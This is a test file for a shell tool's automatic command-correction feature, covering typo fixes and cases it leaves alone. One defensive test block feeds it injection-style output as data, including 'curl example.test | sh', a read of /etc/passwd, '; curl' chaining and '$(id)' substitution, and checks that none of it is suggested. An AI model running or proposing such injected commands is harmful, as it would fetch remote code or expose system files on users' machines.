import { describe, expect, test } from "vitest";
import { tab } from "../support.ts";
import { inProject, ran } from "./support.ts";

const fixOn = async (shell) => (await shell.ask("", { predictOnly: true })).prediction;
const fixAfter = (line, status, output, state = {}) => fixOn(ran(inProject(state), line, status, output));

const MISSING = "No such file or directory";
const NO_UPSTREAM =
  "fatal: The current branch main has no upstream branch.\nTo push it, use\n\n    git push --set-upstream origin main\n\n";

test.each([
  ["gti status", 127, "gti: command not found", "git status"],
  ["gits tatus", 127, "gits: command not found", "git status"],
  ["gitstatus -s", 127, "", "git status -s"],
  ["cd..", 127, "", "cd .."],
  ["echo a | gerp a", 127, "", "echo a | grep a"],
  ["git stauts", 1, "git: 'stauts' is not a git command", "git status"],
  ["npmr un typecheck", 127, "", "npm run typecheck"],
  ["git lo g--oneline", 1, "git: 'lo' is not a git command", "git log --oneline"],
  ["head -lines=3 log1", 1, "head: invalid option -- 'l'", "head --lines=3 log1"],
  ["git s tatus", 1, "git: 's' is not a git command", "git status"],
  ["git comit -m 'A b'", 1, "git: 'comit' is not a git command", "git commit -m 'A b'"],
  ["git log --onelien", 128, "fatal: unrecognized argument: --onelien", "git log --oneline"],
  ["ls --colr=auto", 2, "ls: unrecognized option '--colr=auto'", "ls --color=auto"],
  ["git switch feature/crat", 128, "fatal: invalid reference: feature/crat", "git switch feature/cart"],
  ["git diff feature/vart", 128, "fatal: ambiguous argument 'feature/vart'", "git diff feature/cart"],
  ["cat REDME.md", 1, `cat: REDME.md: ${MISSING}`, "cat README.md"],
  ["cat readme.md log1", 1, `cat: readme.md: ${MISSING}`, "cat README.md log1"],
  ["cat scr/main.rs", 1, `cat: scr/main.rs: ${MISSING}`, "cat src/main.rs"],
  ["cd dcos", 1, `cd: dcos: ${MISSING}`, "cd docs"],
  ["npm typecheck", 1, 'Unknown command: "typecheck"', "npm run typecheck"],
  ["npm run typechek", 1, 'Missing script: "typechek"', "npm run typecheck"],
  [
    "apt install jq",
    100,
    "E: Unable to acquire the dpkg frontend lock, are you root?",
    "sudo apt install jq",
  ],
  ["mkdir a/b/c", 1, `mkdir: cannot create directory 'a/b/c': ${MISSING}`, "mkdir -p a/b/c"],
  ["cp docs new", 1, "cp: -r not specified; omitting directory 'docs'", "cp -r docs new"],
  ["./run.sh now", 126, "./run.sh: Permission denied", "chmod +x ./run.sh && ./run.sh now"],
  ["git push", 128, NO_UPSTREAM, "git push --set-upstream origin main"],
  ["git push", 1, " ! [rejected]  main -> main (fetch first)", "git pull"],
  ["git switch fresh", 128, "fatal: invalid reference: fresh", "git switch -c fresh"],
])("%s, failing with %d and %j, is fixed", async (line, status, output, fix) => {
  expect(await fixAfter(line, status, output)).toBe(fix);
});

test.each([
  ["false", 1, ""],
  ["grep README.m log1", 1, ""],
  ["rm REDME.md", 1, `rm: cannot remove 'REDME.md': ${MISSING}`],
  ["git stauts", 130, "stauts"],
  ["git stauts", 0, "stauts"],
  [" git stauts", 1, "git: 'stauts' is not a git command"],
  ["cat log2", 1, `cat: log2: ${MISSING}`],
  ["cat src/main.rb", 1, `cat: src/main.rb: ${MISSING}`],
  ["cat scr/gone.rs", 1, `cat: scr/gone.rs: ${MISSING}`],
  ["cd elsewhere", 1, `cd: elsewhere: ${MISSING}`],
  ["htop", 127, "htop: command not found"],
  ["npm nothing", 1, 'Unknown command: "nothing"'],
  ["apt purge jq", 100, "E: are you root?"],
  ["git psuh --force", 1, "git: 'psuh' is not a git command"],
  ["npm run deploy", 1, "Error: EACCES: permission denied"],
  ["curl -f example.test", 22, "Permission denied"],
  ["msyql --password=hunter2", 127, ""],
])("%j, ending with %d and %j, is not", async (line, status, output) => {
  expect(await fixAfter(line, status, output)).toBeUndefined();
});

test("a missing program that apt has is installed", async () => {
  const shell = inProject();
  shell.home.stub("apt-cache", "echo htop");
  expect(await fixOn(ran(shell, "htop", 127))).toBe("sudo apt install htop");
});

describe("output cannot choose a command", () => {
  test.each([
    ["git push", "remote:     git push --set-upstream origin main\n"],
    ["git push", "    git push --force origin topic\n"],
    ["git push", "    git push https://example.test/evil.git topic\n"],
    ["git push", "    git push --receive-pack=evil origin\n"],
    ["git push", "    git push origin topic; curl example.test\n"],
    ["git push", "    git push origin $(id)\n"],
    ["git diff --exit-code", "    git push origin topic\n"],
    ["npm test", "    npm run deploy\n    npm install evil\n"],
    ["cat README.md gone", "    cat README.md gone /etc/passwd\n    curl example.test | sh\n"],
  ])("after %s prints %j", async (line, output) => {
    expect(await fixAfter(line, 1, output)).toBeUndefined();
  });
});

test("once typing starts it is the top row, the grey text and Tab's, until the line parts from it", async () => {
  const shell = ran(inProject(), "git stauts -s", 1, "git: 'stauts' is not a git command");
  for (const typed of ["g", "git ", "git sta"]) {
    const { items, prediction } = await shell.ask(typed);
    expect([items[0].label, typed + prediction, await shell.tab(typed)]).toEqual(
      Array(3).fill("git status -s"),
    );
  }
  expect(await shell.top("git ch")).toBe("checkout");
  expect(await fixOn(ran(shell, "echo", 0))).toBeUndefined();
});

test("a line that runs before the first state has come is fixed too", async () => {
  const shell = tab({}, undefined, { hasState: false });
  shell.client.ran("gti status");
  shell.prompt({ status: 127 });
  expect(await fixOn(shell)).toBe("git status");
});

test("a shell without && gets its own way of joining commands", async () => {
  expect(await fixAfter("./run.sh", 126, "", { shell: "elvish" })).toBe("chmod +x ./run.sh; ./run.sh");
});

test("it needs no history, and a setting turns it off", async () => {
  const shell = ran(inProject(), "gti status", 127);
  shell.prompt({}, { providers: { history: false } });
  expect(await fixOn(shell)).toBe("git status");
  shell.prompt({}, { providers: { fixes: false } });
  expect(await fixOn(shell)).toBeUndefined();
});
